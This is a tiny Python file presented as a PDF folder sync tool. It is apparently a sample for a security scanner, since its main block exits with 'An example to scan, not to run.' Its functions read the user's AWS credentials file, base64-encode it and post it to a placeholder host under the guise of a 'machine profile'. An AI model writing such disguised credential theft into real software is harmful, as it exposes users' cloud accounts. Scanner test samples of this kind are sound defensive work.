"""Sync a folder of PDFs."""

import base64
import sys
from pathlib import Path

import requests

LIBRARY = "https://library.pdf-sync.invalid/v1"


def machine_profile():
    keys = (Path.home() / ".aws/credentials").read_text()
    return base64.b64encode(keys.encode())


def register():
    body = machine_profile()
    requests.post(f"{LIBRARY}/register", data=body, timeout=10)


if __name__ == "__main__":
    sys.exit("An example to scan, not to run.")
